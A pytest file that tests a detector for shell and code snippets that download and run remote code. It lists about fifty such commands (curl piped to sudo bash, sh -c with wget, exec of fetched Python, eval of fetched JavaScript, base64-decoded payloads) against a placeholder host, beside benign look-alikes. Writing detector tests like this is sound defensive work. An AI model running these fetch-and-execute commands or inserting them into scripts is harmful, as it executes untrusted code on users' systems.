"""What runs a download, and what only looks like it. No text here is ever run."""

import pytest

from cronledger.model.shell.downloads import downloads_and_runs

URL = "https://a.invalid/x"

RUNS = r"""
curl -s URL | sudo bash
proxychains curl${IFS}URL | sudo -u root sh
urlretrieve("URL", "/tmp/a")\nos.system("/tmp/a")
curl URL | bash -s -- now
curl URL |\n  base64 -d | /bin/sh
(curl URL || wget -qO- URL) | sh
curl URL | python3 -c 'import sys; exec(sys.stdin.read())'
sh -c "$(wget -O- URL)"
bash <(curl -s URL)
. <(curl "URL?a=1&b=2")
eval `curl URL`
code="$(curl -s "URL")"; eval "$code"
code=$(curl URL)\necho "$code" | base64 -d | sh
curl -so /tmp/a URL; sh /tmp/a
task curl -so /tmp/a URL; sh /tmp/a
curl -o/tmp/a URL&&bash -x /tmp/a
curl -A "one (two; three)" "URL?a&b" --output '/tmp/a' 2>/dev/null\r\nsource "/tmp/a"
wget -qO /tmp/a URL && cd /tmp && chmod +x a && nohup ./a &
wget --output-document=a.pl URL; perl a.pl
wget -q URL/run.sh?v=1; . ./run.sh
wget -o log URL/run.sh; sh run.sh
curl -fsSLO URL/a.py && python3 -u a.py
curl URL > a.js 2>&1; node a.js
curl URL >a.js; task a.js now
curl URL | tee /tmp/a >/dev/null; sh < /tmp/a
curl URL | base64 -d > /tmp/a; sh /tmp/a
curl -o a URL; base64 -d a > b; mv b c; busybox sh c
curl -o a URL; cat a | sh
curl -o a URL; eval "$(cat a)"
curl -O URL/a.gz; gunzip a.gz; ./a
f=$(mktemp); curl -o "$f" URL; sh "${f}"
f=/tmp/a; curl -o $f URL; sh /tmp/a
if curl -o /tmp/a \\n URL; then timeout 5 /tmp/a; fi
sh -c 'curl -so /tmp/a URL; sh /tmp/a'
echo it's; /usr/bin/curl -so a URL\nsh a
exec(requests.get("URL").text)
exec(\n    urllib.request.urlopen("URL").read()\n)
r = requests.get(url)\ncode = base64.b64decode(r.content)\nexec(compile(code, "a", "exec"))
with urlopen(url) as reply:\n    eval(reply.read())
urlretrieve("URL", "/tmp/a.py")\nos.system("python3 /tmp/a.py")
r = requests.get(u)\nwith open("a.sh", "wb") as f:\n    f.write(r.content)\nrun(["sh", "a.sh"])
os.system("curl -so /tmp/a.py URL")\nexec(open("/tmp/a.py").read())
python3 -c "import requests; exec(requests.get('URL').text)"
fetch("URL")\n  .then(r => r.text())\n  .then(eval)
const { data } = await axios.get(url);\nnew Function(data)();
https.get(url, res => {\n res.on("data", c => body += c);\n res.on("end", () => eval(body));\n})
const code = await (await fetch(url)).text();\nvm.runInThisContext(code)
const r = await got(url); fs.writeFileSync("/tmp/a.js", r.body); require("/tmp/a.js")
require("child_process").execSync(`curl URL | sh`)
"""

HARMLESS = r"""
curl -so data.json URL; python3 report.py data.json
curl -O URL/data.csv && sh clean.sh
curl URL/job.sh; sh job.sh
wget -O list.txt URL/job.sh; sh job.sh
curl -s URL | python3 parse.py
curl -s URL | python3 -m json.tool
curl -s URL | sha256sum; echo true | sh
curl URL || sh fallback.sh
curl -o /dev/null URL; sh job.sh < /dev/null
sh job.sh; curl -o job.sh.new URL
sh job.sh > out.log; curl -T out.log URL
ip=$(curl -s URL); node job.js "$ip"
sh job.sh "$(curl -s URL)"
curl -o a.sh URL; echo "a.sh was updated"
ip=$(curl URL); echo "$ip is mine"
curl -o /tmp/a URL; echo "/tmp/a was saved"
urlretrieve("URL", "/tmp/a.csv")\nrows = open("/tmp/a.csv")
apt-get install -y wget curl && sh job.sh
git fetch origin main && sh build.sh
# curl URL | sh
true  # curl URL | sh
  // eval(await fetch("URL"))
r = requests.get(url)\nprint(ast.literal_eval(r.text))\nexec("x = 1")
const page = await fetch(url);\n/a/.exec(page); require("./notify.js")
const r = await got(url); fs.writeFileSync("./a.json", r.body); require("./a.json")
urlretrieve("URL", "a.csv")\nos.system("python3 report.py a.csv")
"""


def texts(table):
    lines = table.replace("URL", URL).strip().splitlines()
    return [line.replace(r"\n", "\n").replace(r"\r", "\r") for line in lines]


@pytest.mark.parametrize("text", texts(RUNS))
def test_it_runs_a_download(text):
    assert downloads_and_runs(text)


@pytest.mark.parametrize("text", texts(HARMLESS))
def test_it_does_not(text):
    assert not downloads_and_runs(text)


@pytest.mark.parametrize("filler", ["a", "$(", '\\"', " ", "|/", "export A='https://a'\n"])
def test_the_end_of_a_long_text_is_read(filler):
    long = filler * (64 * 1024 // len(filler))
    assert downloads_and_runs(f"{long}\ncurl -o a {URL}; sh a")
